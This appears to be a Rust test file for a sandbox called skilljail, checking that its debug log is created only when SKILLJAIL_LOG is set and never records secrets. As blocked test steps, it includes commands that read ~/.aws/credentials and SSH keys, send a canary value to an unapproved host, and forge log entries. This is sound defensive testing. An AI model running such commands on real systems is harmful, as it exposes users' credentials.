//! The debug log that `SKILLJAIL_LOG` turns on: who writes to it, and what never reaches it.

use std::os::unix::fs::MetadataExt;

use crate::harness::{CANARY, Client, MARKER, Server, World, bash, offline, skill};

const LOG: &str = "home/.skilljail/debug.log";

#[test]
fn a_session_logs_from_hook_supervisor_and_broker_and_no_secret() {
    offline(|| {
        let (world, server) = (World::new(), Server::start());
        let host = format!("localhost:{}", server.port);
        let manifest = format!(
            "uses: [workspace]\nnet: {{allow: ['{host}']}}\nenv: {{pass: [NOTE], secret: [{{name: KEY, hosts: ['{host}']}}]}}"
        );
        world.approved("s", Some(&manifest));
        world.set_env("SKILLJAIL_LOG", "debug");
        for name in ["KEY", "NOTE", "UNRELATED"] {
            world.set_env(name, format!("{CANARY}-{name}"));
        }
        world.write("project/file", CANARY);
        let steps = [
            skill("s"),
            bash(&format!(
                "curl -sS -H \"Authorization: Bearer $KEY\" 'http://{host}/?q={CANARY}'"
            )),
            bash(&format!("curl -sS -H 'X-Note: {CANARY}' 'http://other.test/a?q={CANARY}'")),
            bash(&format!("cat file; echo {CANARY} > copy; cat ~/.aws/credentials ~/.ssh/$NOTE")),
        ];
        let session = Client::new(&world).run("go", steps);
        session.results[1].ok().says(MARKER);
        assert!(server.requests()[0].contains(&format!("Bearer {CANARY}-KEY")));
        session.results[3].says("may not read ~/.aws/credentials");

        let log = world.read(LOG);
        let has_line = |parts: &[&str]| log.lines().any(|it| parts.iter().all(|p| it.contains(p)));
        assert!(has_line(&[" command[", "`exec`"]), "{log}");
        assert!(has_line(&[" supervisor[", "other.test:80: not sent"]), "{log}");
        assert!(has_line(&[" supervisor[", " skilljail_broker"]), "{log}");
        for secret in [CANARY, "Bearer", "curl -sS", "# skilljail "] {
            assert!(!log.contains(secret), "{secret} is in the log:\n{log}");
        }
        assert!(has_line(&[" hook[", "shell command"]), "{log}");
        assert!(!session.told_model("DEBUG skilljail"), "{session}");
    });
}

#[test]
fn the_log_is_off_by_default_and_doctor_names_it_once_it_exists() {
    let world = World::new();
    world.approved("s", None);
    world.jailed("s", "true").ok();
    world.skilljail(&["doctor"]).never_says("debug.log");
    assert!(!world.root.join(LOG).exists());

    world.set_env("SKILLJAIL_LOG", "debug");
    let ran = world.jailed("s", "echo out; echo err >&2");
    assert_eq!((&*ran.ok().stdout, &*ran.stderr), ("out\n", "err\n"));
    assert!(world.read(LOG).contains("has ended with status 0"));
    assert_eq!(world.root.join(LOG).metadata().unwrap().mode() & 0o777, 0o600);
    world.skilljail(&["doctor"]).says("~/.skilljail/debug.log");
}

#[test]
fn a_jail_with_the_whole_home_can_neither_read_nor_write_the_log() {
    let world = World::new();
    world.set_env("SKILLJAIL_LOG", "debug");
    world.approved("s", Some("uses: [workspace]\nfs: {read: ['~']}"));
    world.write("home/notes", "readable");
    let script = "cat ~/notes; cat ~/.skilljail/debug.log; echo forged >> ~/.skilljail/debug.log
        ls -l /proc/self/fd/";
    world
        .jailed("s", script)
        .says("readable")
        .says("may not read ~/.skilljail/debug.log")
        .never_says("DEBUG")
        .never_says(&format!("-> {}", world.root.join(LOG).display()));
    assert!(!world.read(LOG).contains("forged"));
}

#[test]
fn an_unknown_level_is_named_and_stops_nothing() {
    let world = World::new();
    world.set_env("SKILLJAIL_LOG", "verbose");
    world.skilljail(&["status"]).ok().says("SKILLJAIL_LOG is `verbose`").says("debug or trace");
    assert!(!world.root.join(LOG).exists());
}
